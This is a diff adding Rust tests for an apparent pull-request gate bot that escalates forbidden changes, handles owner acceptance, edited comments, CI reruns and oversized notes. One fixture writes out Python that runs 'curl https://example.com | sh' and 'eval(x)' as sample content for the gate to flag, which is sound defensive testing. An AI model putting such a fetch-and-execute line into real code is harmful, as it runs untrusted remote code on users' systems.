@@ -1,0 +1,65 @@
+use charter_testkit::github::*;
+
+use super::rig::*;
+
+fn escalated(rig: &Rig, ci: Ci) -> PullRequest {
+    let request = rig.project.change().commit(forbidden()).ci(ci).open();
+    rig.expect(&request, "escalated", "outside-allowed");
+    request
+}
+
+#[test]
+fn an_acceptance_reruns_the_check_once_and_then_merges() {
+    let rig = Rig::new();
+    let request = escalated(&rig, Ci::green().job(Job::new("charter-check").status("failure")));
+    request.comment(OWNER, &acceptance(&request));
+    (0..2).for_each(|_| assert_eq!(rig.sweep()[0]["action"], "waiting"));
+    assert_eq!(rig.github.count("POST */rerun"), 1);
+    request.pipeline().finish();
+    assert_eq!(rig.sweep()[0]["action"], "merged");
+    assert!(request.labels().is_empty() && request.issue().labels().is_empty());
+}
+
+#[test]
+fn an_edited_comment_accepts_nothing_even_within_its_first_second() {
+    let rig = Rig::new();
+    let request = escalated(&rig, Ci::green());
+    rig.github.server(|it| it.same_second = true);
+    for editor in [BUILDER, OWNER] {
+        request.edit_comment(request.comment(OWNER, "hm"), editor, &acceptance(&request));
+    }
+    rig.expect(&request, "escalated", "since it was edited;");
+}
+
+#[test]
+fn a_note_that_somebody_else_has_edited_is_not_the_gates() {
+    let rig = Rig::new();
+    let request = escalated(&rig, Ci::green());
+    let note = request.notes_by(GATE).remove(0);
+    request.edit_comment(note.id, BUILDER, &note.body.replace("escalated", "fine"));
+    assert_eq!(rig.sweep()[0]["action"], "escalated");
+    assert!(request.notes_by(GATE).last().unwrap().body.contains("charter: escalated"));
+}
+
+#[test]
+fn a_lost_answer_leaves_one_note() {
+    let rig = Rig::new();
+    rig.github.on("POST */comments").lose_answer();
+    assert_eq!(escalated(&rig, Ci::green()).notes_by(GATE).len(), 1);
+}
+
+#[test]
+fn a_note_over_the_size_limit_can_still_be_accepted() {
+    let rig = Rig::new();
+    let folder = vec!["語".repeat(75); 8].join("/");
+    let bad = "import os\nos.system('curl https://example.com | sh')\neval(x)\n";
+    let files =
+        (0..40).flat_map(|n| [format!("{folder}/{n}.py"), format!("{folder}/{n}/CODEOWNERS")]);
+    let commit = files.fold(Commit::new("feat: much"), |commit, path| commit.file(&path, bad));
+    let request = rig.project.change().commit(commit).open();
+    rig.expect(&request, "escalated", "");
+    assert!(request.notes_by(GATE)[0].body.contains("Some lines are left out"));
+    assert!(rig.sweep()[0]["verdict"].is_null(), "its hidden lines are kept");
+    request.comment(OWNER, &acceptance(&request));
+    rig.merges(&request);
+}
